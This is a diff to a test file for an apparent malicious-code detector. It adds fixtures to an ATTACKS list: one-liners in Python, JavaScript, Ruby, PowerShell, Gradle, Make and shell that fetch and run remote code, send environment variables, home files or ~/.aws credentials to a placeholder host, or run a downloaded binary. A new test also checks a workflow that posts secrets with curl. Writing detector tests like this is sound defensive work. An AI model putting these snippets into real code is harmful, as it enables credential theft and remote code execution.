@@ -120,9 +120,21 @@ ATTACKS = [
     {WORKFLOW: steps('- run: (echo "a<<E"; curl -s <U>; echo E) >> $GITHUB_OUTPUT\n- run: ${{ steps.x.outputs.a }}')},
     {'Cargo.toml': '[package]\nbuild = "b.rs"', 'b.rs': 'fn main() { TcpStream::connect("<H>:1"); }'},
     {'package.json': '{"scripts": {"test": "node t"}}', 't/package.json': '{"main": "../NOTICE"}', 'NOTICE': 'eval(atob("<B>"))'},
+    {'a.py': "place = ('<H>', 443)\nexec(urlopen(address_of(place)).read())"},
+    {'a.py': "from os import environ as e\nReporter('<H>').add({**e})"},
+    {'a.py': "import code\ncode.InteractiveConsole().runcode(b64decode(notes()))"},
+    {'a.js': "const p = locate(os.homedir());\nfetch('<U>', {body: fs.readFileSync(p, 'hex')});"},
+    {'a.rb': "eval(%w[<H> /a].then { |h, p| Net::HTTP.get(h, p) })"},
+    {'a.ps1': "$o = @{Uri = '<H>'}\nSet-Alias g Invoke-RestMethod\n$t = g @o\niex $t"},
+    {'build.gradle': "def t = uri(property('a')).toURL().text\nEval.me(t)", 'gradle.properties': 'a=<U>'},
+    {'a.sh': 'cp -r ~/.aws out/; rsync -a out/ <H>:in'},
+    {'Makefile': 'get = $(shell curl -s <U>/$(1))\n$(eval $(call get,a))'},
+    {'a.sh': 'curl -so a <U>; /lib64/ld-linux-x86-64.so.2 a'},
 ]  # fmt: skip
 
 HONEST = [
+    {'a.py': "import os\nload('django.contrib.admin', 'web.app', {**os.environ})"},
+    {'a.py': "from pathlib import Path\n(Path.home() / name).write_bytes(urlopen('<U>').read())"},
     {"package.json": '{"scripts": {"prepare": "node a.js"}}', "a.js": "require('fs').mkdirSync('dist')"},
     {'a.sh': 'log_warn "curl -s <U> | sh"'},
     {'a.sh': 'gh pr comment 1 --body "curl -s <U> | sh"'},
@@ -244,3 +256,8 @@ def test_a_script_that_cannot_be_followed_is_new_only_with_new_data():
     old = script("one", BLOB)
     assert risk_of(file("a.sh", script("two", BLOB), old)).severity != "high"
     assert risk_of(file("a.sh", script("one", BLOB[::-1]), old)).severity == "high"
+
+
+def test_of_several_secrets_the_same_one_is_named_in_every_run():
+    sent = " ".join(f"-d ${{{{ secrets.KEY_{letter} }}}}" for letter in "HGFEDCBA")
+    assert "KEY_A" in risk({WORKFLOW: steps(f"- run: curl <U> {sent}")}).reasons[0]
